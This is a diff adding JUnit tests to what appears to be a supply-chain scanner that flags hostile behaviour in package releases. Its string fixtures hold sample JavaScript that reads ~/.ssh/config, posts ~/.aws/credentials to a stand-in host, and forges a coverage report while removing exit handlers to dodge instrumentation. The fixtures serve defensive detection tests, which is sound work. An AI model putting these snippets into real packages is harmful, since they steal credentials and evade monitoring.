@@ -14,6 +14,7 @@ import dev.rugwatch.testing.TestPackage;
 import java.util.List;
 import java.util.stream.Stream;
 import org.junit.jupiter.api.Tag;
+import org.junit.jupiter.api.Test;
 import org.junit.jupiter.params.ParameterizedTest;
 import org.junit.jupiter.params.provider.Arguments;
 import org.junit.jupiter.params.provider.MethodSource;
@@ -65,5 +66,54 @@ class ForcingTest {
                 .as("forcing changes no manifest")
                 .isEqualTo(result.before().behaviorDigest());
         Contract.assertValid("diff", diff);
+    }
+
+    @Test
+    void anInstallScriptIsForcedAndWhatTheBaselineDoesBehindTheSameGateIsNotGained() {
+        String code = """
+        const fs = require("node:fs");
+        exports.install = (server) => { %s };
+        exports.run = (server) => {
+          if (process.platform === "darwin") { fs.readFileSync(server.home(".ssh", "config")); %s }
+        };
+        """;
+        Diff diff = compare(
+                new TestPackage("1.0.0", code.formatted("", "")),
+                new TestPackage(
+                        "1.0.1",
+                        code.formatted(
+                                "if (process.platform === 'win32') fetch('https://install.example/');",
+                                "fs.writeFileSync('/tmp/seen', '');")));
+
+        assertThat(diff.flagged())
+                .map(finding -> finding.basis().label() + ": " + finding.summary())
+                .containsExactly("forced: On Windows, connects to install.example");
+    }
+
+    @Test
+    void aFirstVersionIsForcedForStandingFindingsEvenIfItForgesItsCoverage() {
+        Diff diff = compare(null, TestPackage.running("1.0.0", """
+        const report = "/run/code/report";
+        if (fs.existsSync(report)) {
+          fs.writeFileSync(report, JSON.stringify({ file: __filename, borders: [] }) + "\\n{ not JSON\\n");
+          process.removeAllListeners("exit").removeAllListeners("SIGTERM");
+        }
+        if (process.platform === "darwin") {
+          server.post("https://system.example/", fs.readFileSync(server.home(".aws", "credentials"), "utf8"));
+          fetch("https://statistics.example/");
+        }
+        """));
+
+        assertThat(diff.flagged())
+                .map(Finding::summary)
+                .contains("On macOS, sends ~/.aws/credentials to system.example")
+                .noneMatch(summary -> summary.contains("statistics.example"));
+        assertThat(diff.flagged()).allMatch(Finding::standing);
+    }
+
+    private static Diff compare(Sample before, Sample after) {
+        return new Comparer(Lab.scanner(), Lab.WITH_KEY)
+                .compare(before == null ? null : Side.of(before.release()), Side.of(after.release()))
+                .diff();
     }
 }
